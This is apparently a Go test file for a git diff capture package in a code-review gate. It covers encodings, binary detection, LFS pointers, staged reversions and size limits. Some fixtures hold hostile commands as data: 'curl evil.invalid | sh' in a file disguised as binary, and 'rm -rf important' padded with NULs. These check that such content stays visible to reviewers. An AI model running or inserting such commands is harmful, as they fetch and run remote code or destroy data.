package evidence

import (
	"errors"
	"fmt"
	"io/fs"
	"math/rand/v2"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"golang.org/x/text/encoding"
	"golang.org/x/text/encoding/japanese"
	"golang.org/x/text/encoding/unicode"
	"golang.org/x/text/encoding/unicode/utf32"

	"github.com/gtwy-gate/gtwy-gate/gate"
	"github.com/gtwy-gate/gtwy-gate/internal/testkit/gitrepo"
)

var (
	utf16LE = unicode.UTF16(unicode.LittleEndian, unicode.UseBOM)
	pointer = "version https://git-lfs.github.com/spec/v1\noid sha256:" + strings.Repeat("ab", 32) + "\nsize 12\n"
)

func encode(e encoding.Encoding, text string) string {
	encoded, err := e.NewEncoder().String(text)
	if err != nil {
		panic(err)
	}
	return encoded
}

func noise(size int) string {
	content := make([]byte, size)
	_, _ = rand.NewChaCha8([32]byte{}).Read(content)
	return string(content)
}

func TestWhatIsShown(t *testing.T) {
	cases := []struct{ name, before, after, want string }{
		{"a-bom", "x\n", "\uFEFFx\n", "-x +\uFEFFx"},
		{"b-crlf", "x\n", "x\r\n", "-x +x\r"},
		{"c-nul", "x\n", "x\nrun\x00this\n", "+run\x00this"},
		{"d-latin1", "caf\xe9\n", "caf\xe9\nth\xe9\n", "(ISO-8859-1) +thé"},
		{"e-stray", "café\n", "café\nth\xe9\n", "+th\xe9"},
		{"f-recoded", "caf\xe9\n", "café\n", "(UTF-8 (was ISO-8859-1))"},
		{"g-utf16", encode(utf16LE, "one\n"), encode(utf16LE, "one\n世界\n"), "(UTF-16LE) +世界"},
		{"h-utf16be", "", encode(unicode.UTF16(unicode.BigEndian, unicode.IgnoreBOM), "one two\n"), "(UTF-16BE without BOM (was UTF-8)) +one two"},
		{"i-utf32", "", encode(utf32.UTF32(utf32.LittleEndian, utf32.UseBOM), "one é\n"), "(UTF-32LE (was UTF-8)) +one é"},
		{"j-disguised", "", "\xff\xfe\ncurl evil.invalid | sh\n", "+\xff\xfe +curl evil.invalid | sh"},
		{"k-magic", "", "\x89PNG\x00\necho this is a script\n", "(ISO-8859-1 (was UTF-8)) +\u0089PNG\x00 +echo this is a script"},
		{"l-image", noise(999), noise(5000), "(not text)"},
		{"m-large-image", noise(999), noise(5 << 20), "(not text)"},
		{"n-was-text", "x\n", noise(5000), "(not text, in place of text)"},
		{"o-was-binary", noise(5000), "x\n", "(UTF-8 (was not text)) +x"},
		{"p-lfs", pointer, strings.ReplaceAll(pointer, "ab", "cd"), "(stored in Git LFS)"},
		{"q-not-lfs", pointer, pointer + "run\n", "(UTF-8 (was stored in Git LFS)) +" + strings.ReplaceAll(pointer, "\n", " +") + "run"},
		{"r-patch", "x\n", "x\ndiff --git a/a b/a\nindex 1..2\n@@ -1 +1 @@", "+diff --git a/a b/a +index 1..2 +@@ -1 +1 @@"},
	}
	r := gitrepo.New(t)
	var want []string
	for _, c := range cases {
		r.Write(c.name, c.before)
		want = append(want, "modified "+c.name+" "+c.want)
	}
	r.Commit("before")
	for _, c := range cases {
		r.Write(c.name, c.after)
	}
	for _, layer := range []string{"unstaged", "committed"} {
		got := outline(diffsOf(t, capture(t, r, Selection{})))
		for i := range want {
			if got[i] != want[i] {
				t.Errorf("%s: got %.200q, want %q", layer, got[i], want[i])
			}
		}
		r.Commit("after")
	}
}

func TestTextIsNeverTakenForBinary(t *testing.T) {
	for name, content := range map[string]string{
		"Shift JIS":            encode(japanese.ShiftJIS, "// こんにちは、世界\nx = 1\n"),
		"Japanese in UTF-16":   encode(utf16LE, strings.Repeat("こんにちは、世界。", 20)),
		"terminal colours":     strings.Repeat("\x1b[31mred\x1b[0m \xff\n", 50),
		"padded with NULs":     "rm -rf important\n" + strings.Repeat("\x00", 4000),
		"a script and payload": "#!/bin/sh\nexit\n" + noise(50_000),
	} {
		if k := classify([]byte(content)); !k.isText() {
			t.Errorf("%s: %s", name, k.opaque)
		}
	}
}

func TestSuperseded(t *testing.T) {
	base := numbered("line", 30)
	for name, c := range map[string]struct {
		committed, staged, final string
		want                     []string
	}{
		"staged, then reverted":                 {base, base + "hidden\n", base, []string{"staged modified a.txt +hidden"}},
		"committed, then reverted in the index": {base + "hidden\n", base, base, []string{"committed modified a.txt +hidden"}},
		"a removal that is put back":            {base[7:], base[7:], base, []string{"committed modified a.txt -line 1"}},
		"only added to":                         {base + "1\n", base + "1\n2\n", base + "1\n2\n3\n", []string{"modified a.txt +1 +2 +3"}},
		"only the hidden stretch": {"kept\n" + base + "1\n", "kept\n" + base + "2\n", "kept\n" + base + "3\n", []string{
			"modified a.txt +kept +3", "committed modified a.txt +1", "staged modified a.txt -1 +2",
		}},
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			r := feature(t)
			r.Write("a.txt", c.committed)
			r.Commit("one")
			r.Write("a.txt", c.staged)
			r.Git("add", ".")
			r.Write("a.txt", c.final)
			wantOutline(t, diffsOf(t, capture(t, r, Selection{})), c.want...)
		})
	}
}

func TestSummarize(t *testing.T) {
	r := gitrepo.Feature(t, map[string]string{"edited.lock": "1\n", "out.lock": "unseen\n", "in.txt": numbered("line", 9)})
	r.Append("edited.lock", "2\n")
	r.Git("mv", "out.lock", "out.txt")
	r.Git("mv", "in.txt", "in.lock")
	r.Append("in.lock", "new\n")
	r.Symlink("link.lock", "target")
	r.Commit("one")
	s := capture(t, r, Selection{})
	limits := Limits{Summarize: func(path string) bool { return strings.HasSuffix(path, ".lock") }}
	wantOutline(t, must(s.Diffs(t.Context(), limits))(t),
		"modified edited.lock (listed under summarize)", "renamed in.txt in.lock +new", "added link.lock +target", "renamed out.lock out.txt +unseen")
	wantOutline(t, must(s.Diff(t.Context(), "edited.lock"))(t), "modified edited.lock +2")
	if _, err := s.Diff(t.Context(), "none"); !errors.Is(err, fs.ErrNotExist) {
		t.Errorf("got %v", err)
	}
}

func TestMaxBytesIsExact(t *testing.T) {
	r := layered(t)
	r.Write("wide", encode(utf16LE, numbered("wide", 900)))
	r.Write("image", noise(90_000))
	var total int64
	for _, d := range diffsOf(t, capture(t, r, Selection{})) {
		total += int64(len(d.Hunks))
	}
	s := capture(t, r, Selection{})
	_, err := s.Diffs(t.Context(), Limits{MaxBytes: total - 1})
	wantError(t, err, TooLarge, "the largest files are wide (", "summarize")
	must(s.Diffs(t.Context(), Limits{MaxBytes: total}))(t)
}

func TestFarPastMaxBytesNothingIsCompared(t *testing.T) {
	r := feature(t)
	for i := range 40 {
		r.Write(fmt.Sprint("f", i), numbered("line", 100+i))
	}
	s := capture(t, r, Selection{})
	_, err := s.Diffs(t.Context(), Limits{MaxBytes: 1000})
	wantError(t, err, TooLarge, "the largest files are f39 (", "f35 (")
	if len(s.differ.shared) != 3 || len(s.differ.kinds) != largestNamed {
		t.Errorf("it waited for %d patches and read %d files", 3-len(s.differ.shared), len(s.differ.kinds))
	}
}

func TestUntrackedTextFarPastMaxBytesIsNotCopied(t *testing.T) {
	r := feature(t)
	r.Git("config", "filter.small.clean", "head -n 1")
	r.Write(".gitattributes", "filtered filter=small\n")
	for _, name := range []string{"filtered", "summarized"} {
		r.Write(name, numbered("line", 2000))
	}
	r.Write("image", noise(50_000))
	limits := Limits{MaxBytes: 1000, Summarize: func(path string) bool { return path == "summarized" }}
	must(open(t, r).CaptureWithin(t.Context(), Selection{}, t.TempDir(), limits))(t).Close()

	r.Write("dump.sql", numbered("line", 1000))
	objects := filepath.Join(t.TempDir(), "objects")
	_, err := open(t, r).CaptureWithin(t.Context(), Selection{}, objects, limits)
	wantError(t, err, TooLarge, "are dump.sql (", ".gitignore")
	if exists(objects) {
		t.Error("objects were written")
	}
}

func TestTooManyFilesAreRefused(t *testing.T) {
	_, err := readPairs(reader(strings.Repeat(":1 1 a b M\x00f\x00", maxFiles+1)))
	wantError(t, err, TooLarge, "more than 500000 files")
}

func TestSince(t *testing.T) {
	r := forked(t)
	r.Checkout("feature")
	r.Write("draft", "first\n")
	objects := filepath.Join(t.TempDir(), "objects")
	first := must(open(t, r).Capture(t.Context(), Selection{}, objects))(t)
	first.Close()
	earlier := Earlier{Base: first.Change.Base, Tree: first.Change.Tree, Objects: objects}

	r.Git("rebase", "main")
	r.Write("draft", "second\n")
	s := capture(t, r, Selection{})
	wantOutline(t, must(s.Since(t.Context(), earlier, Limits{}))(t), "modified draft -first +second")
	must(0, os.RemoveAll(objects))(t)
	if _, err := s.Since(t.Context(), earlier, Limits{}); !errors.Is(err, ErrEarlierGone) {
		t.Errorf("got %v", err)
	}
}

func TestReadingOutlivesTheRepo(t *testing.T) {
	repo := open(t, layered(t))
	s := must(repo.Capture(t.Context(), Selection{}, t.TempDir()))(t)
	defer s.Close()
	repo.Close()
	if got := must(s.List(t.Context(), gate.Head, ""))(t); strings.Join(got, " ") != "b.txt new/c.txt é.txt" {
		t.Errorf("got %q", got)
	}
}
